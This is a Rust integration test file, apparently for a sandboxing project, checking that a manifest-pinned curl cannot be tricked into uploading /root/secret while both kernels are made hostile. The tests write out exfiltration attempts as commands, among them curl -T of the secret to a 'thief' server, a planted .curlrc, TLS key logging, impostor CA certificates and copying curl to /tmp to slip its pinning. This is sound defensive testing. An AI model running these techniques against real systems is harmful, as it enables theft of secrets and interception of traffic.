//! An intact curl cannot be talked into giving a secret away once a manifest pins it, even with both
//! kernels hostile.

use crate::common::{CURL, assert_has};
use crate::hostile::{COMM_MEMORY, Dump, TRACER, compile};
use anyhow::ensure;
use postern_abi::ring::Op;
use postern_tests::network::{self, HOST};
use postern_tests::products::checkout;
use postern_tests::tools::Run;
use postern_tests::{Boot, Http, Machine, Result, debian};
use std::fs;
use std::io::{BufRead, BufReader};
use std::path::PathBuf;
use std::process::{Child, Command, Stdio};
use tempfile::TempDir;

const PORT: u16 = 8443;
const AUTHORITY: &str = "/etc/upload/ca.pem";
/// What curl is meant to upload, and a file that is meant to stay.
const REPORT: &str = "/srv/outbox/report";
const SECRET: &str = "/root/secret";
const REPORT_CANARY: &str = "canary-in-the-report";
const SECRET_CANARY: &str = "canary-in-the-secret";
const UPLOAD: &str =
    "-fsS --cacert /etc/upload/ca.pem -T /srv/outbox/report https://10.0.2.2:8443/";
/// curl's status when it does not believe a certificate.
const UNVERIFIED: u8 = 60;

/// A self-signed certificate for the host's address, and what was uploaded to its owner.
struct Identity(TempDir);

/// A server on [`PORT`], until it is dropped.
struct Serving(Child);

impl Identity {
    fn new(name: &str) -> Result<Self> {
        let identity = Self(tempfile::tempdir()?);
        let request = "req -x509 -nodes -newkey ec -pkeyopt ec_paramgen_curve:P-256 -keyout key -out certificate";
        let mut openssl = Command::new("openssl");
        openssl.current_dir(&identity.0).args(request.split(' '));
        // The guest's clock may be a little behind.
        openssl.args(["-not_before", "20200101000000Z", "-subj", &format!("/CN={name}")]);
        openssl.args(["-addext", &format!("subjectAltName=IP:{HOST}")]).run()?;
        Ok(identity)
    }

    fn certificate(&self) -> PathBuf {
        self.0.path().join("certificate")
    }

    /// The name by which OpenSSL looks for the certificate in a folder.
    fn hashed_name(&self) -> Result<String> {
        let mut openssl = Command::new("openssl");
        let hash =
            openssl.args(["x509", "-noout", "-hash", "-in"]).arg(self.certificate()).run()?;
        Ok(format!("{}.0", String::from_utf8(hash.stdout)?.trim()))
    }

    fn serve(&self) -> Result<Serving> {
        network::isolate()?;
        let mut python = Command::new("python3");
        python.arg(checkout().join("tests/boot/tls_server.py")).current_dir(&self.0);
        python.args([&PORT.to_string(), "certificate", "key", "upload"]);
        let mut serving = Serving(python.stdout(Stdio::piped()).stderr(Stdio::null()).spawn()?);
        let greeting = serving.0.stdout.take().and_then(|it| BufReader::new(it).lines().next());
        ensure!(greeting.is_some(), "the TLS server did not start");
        Ok(serving)
    }

    /// The upload since the last call.
    fn take_upload(&self) -> Option<String> {
        let file = self.0.path().join("upload");
        fs::read_to_string(&file).ok().filter(|_| fs::remove_file(&file).is_ok())
    }
}

impl Drop for Serving {
    fn drop(&mut self) {
        let _ = self.0.kill();
        let _ = self.0.wait();
    }
}

/// curl's own server, one that poses as it, and one that takes whatever it gets in the clear.
struct World {
    owner: Identity,
    impostor: Identity,
    thief: Http,
}

/// Long enough that some of it stays in any buffer that it passes through.
fn contents(canary: &str) -> String {
    format!("{canary}\n").repeat(2000)
}

impl World {
    fn new() -> Result<Self> {
        let (owner, impostor) = (Identity::new("owner")?, Identity::new("impostor")?);
        Ok(Self { owner, impostor, thief: Http::start()? })
    }

    /// curl has no rule, so that only a manifest can stand in the way.
    fn boot(&self) -> Boot {
        let boot = Boot::new().trust(CURL).copy(self.owner.certificate(), AUTHORITY);
        let boot = boot.copy(self.impostor.certificate(), "/root/impostor.pem");
        boot.file(REPORT, contents(REPORT_CANARY)).file(SECRET, contents(SECRET_CANARY))
    }

    /// Runs `command`, and asserts that the report reaches its owner.
    fn upload(&self, machine: &mut Machine, command: &str) -> Result<()> {
        machine.sh(command)?.success();
        assert!(self.owner.take_upload() == Some(contents(REPORT_CANARY)), "{command}");
        Ok(())
    }

    /// Tries each way to confuse curl, and returns those that gave something away.
    fn confuse(&self, machine: &mut Machine) -> Result<Vec<&'static str>> {
        let (mut leaks, curl) = (Vec::new(), format!("{CURL} {UPLOAD}"));
        let mut note = |way, has_leaked: bool| leaks.extend(has_leaked.then_some(way));
        let serving = self.owner.serve()?;

        let url = self.thief.url("/arguments");
        machine.sh(&format!("{curl} -T {SECRET} {url}"))?;
        note("arguments", self.thief.file("/arguments").is_some());

        // The manifest lets curl open this path.
        self.upload(machine, &format!("SSLKEYLOGFILE=/srv/outbox/keys {curl}"))?;
        note("environment", machine.sh("grep -q SECRET /srv/outbox/keys")?.status == 0);

        let settings = format!("upload-file={SECRET}\nurl={}", self.thief.url("/curlrc"));
        self.upload(
            machine,
            &format!("echo '{settings}' >/root/.curlrc; {curl}; rm /root/.curlrc"),
        )?;
        note(".curlrc", self.thief.file("/curlrc").is_some());

        // As if the comm VM had sent the connection elsewhere.
        drop(serving);
        let _serving = self.impostor.serve()?;
        assert_eq!(machine.sh(&curl)?.status, UNVERIFIED);
        let planted = format!("/etc/ssl/certs/{}", self.impostor.hashed_name()?);
        for (way, file) in [("CA folder", &*planted), ("CA file", AUTHORITY)] {
            machine.sh(&format!("cp /root/impostor.pem {file}"))?.success();
            let status = machine.sh(&curl)?.status;
            assert!(matches!(status, 0 | UNVERIFIED), "{way}: status {status}");
            note(way, self.impostor.take_upload().is_some());
            machine.sh(&format!("rm {file}"))?.success();
        }
        Ok(leaks)
    }
}

fn manifest() -> String {
    let arguments: Vec<_> = UPLOAD.split(' ').collect();
    format!(
        r#"version = 1
           [[program]]
           path = "{CURL}"
           arguments = {arguments:?}
           environment = {{ HOME = "/root" }}
           seal = ["{AUTHORITY}"]
           open = ["/srv/outbox/"]"#
    )
}

#[test]
fn without_a_manifest_curl_gives_secrets_away() -> Result<()> {
    let world = World::new()?;
    let leaks = world.confuse(&mut world.boot().start()?)?;
    assert_eq!(leaks, ["arguments", "environment", ".curlrc", "CA folder", "CA file"]);
    Ok(())
}

#[test]
fn native_control_of_smuggling() -> Result<()> {
    let world = World::new()?;
    let boot = world.boot().file(TRACER, compile("tracer", &[])?);
    let mut machine = boot.native().without_relay().capture().start()?;
    let _serving = world.owner.serve()?;
    machine.sh(&format!("{TRACER} smuggle {SECRET} {CURL} {UPLOAD}"))?;
    assert!(machine.capture()?.holds(SECRET_CANARY));
    Ok(())
}

#[test]
fn with_both_kernels_hostile_a_pinned_curl_uploads_and_nothing_leaks() -> Result<()> {
    /// For the control at the end: a second trusted curl, with no pins.
    const LOOSE: &str = "/opt/loose-curl";
    let (world, clear) = (World::new()?, Http::start()?);
    let mut boot = world.boot().manifest(manifest()).file(TRACER, compile("tracer", &[])?);
    boot = boot.copy(debian::root(&[])?.folder.join("usr/bin/curl"), LOOSE);
    boot = boot.trust(format!("{LOOSE}@{}", clear.address())).option("log=debug").capture();
    boot = boot.faults().compute_arg("postern_ring.corrupt=1").comm_arg("postern_ring.corrupt=1");
    boot = boot.comm_arg("postern_server.overreach=1").comm_arg("postern_server.lie=8");
    let mut machine = boot.start()?;

    assert_eq!(world.confuse(&mut machine)?, [""; 0]);
    let (_serving, curl) = (world.owner.serve()?, format!("{CURL} {UPLOAD}"));
    for thief in ["cp /usr/bin/curl /tmp; /tmp/curl", "/lib64/ld-linux-x86-64.so.2 /usr/bin/curl"] {
        let theft = format!("{thief} -T {SECRET} {}", world.thief.url("/"));
        assert_ne!(machine.sh(&theft)?.status, 0, "{theft}");
    }
    let tamper = |op| format!("echo {op} >/sys/module/postern_client/parameters/tamper");
    assert_ne!(machine.sh(&format!("{}; {curl}", tamper(Op::Connect as u16)))?.status, 0);
    world.upload(&mut machine, &format!("{}; {TRACER} smuggle {SECRET} {curl}", tamper(0)))?;
    assert_eq!(world.thief.connections(), 0);
    for refusal in [
        "with other than its pinned arguments",
        "opening /root/.curlrc: its manifest does not list it",
        "a ring entry that differs from the saved call",
        "the Compute ring: its indices are corrupt",
        "the Comm ring: its indices are corrupt",
        "out of the request's bounds",
        "which is not in flight",
    ] {
        assert_has(&machine.log(), refusal);
    }

    let found = |machine: &mut Machine, canary| -> Result<_> {
        Ok([
            machine.capture()?.holds(canary),
            Dump::of_private(machine, COMM_MEMORY)?.holds(canary)?,
        ])
    };
    let files = [(SECRET, SECRET_CANARY), (REPORT, REPORT_CANARY)];
    for (file, canary) in files {
        assert_eq!(found(&mut machine, canary)?, [false; 2], "{file}: on the wire, in the comm VM");
    }
    // The control: the same searches find what is sent in the clear.
    for (file, canary) in files {
        machine.run([LOOSE, "-fsS", "-T", file, &clear.url("/clear")])?.success();
        assert_eq!(found(&mut machine, canary)?, [true; 2], "{file}: on the wire, in the comm VM");
    }
    Ok(())
}
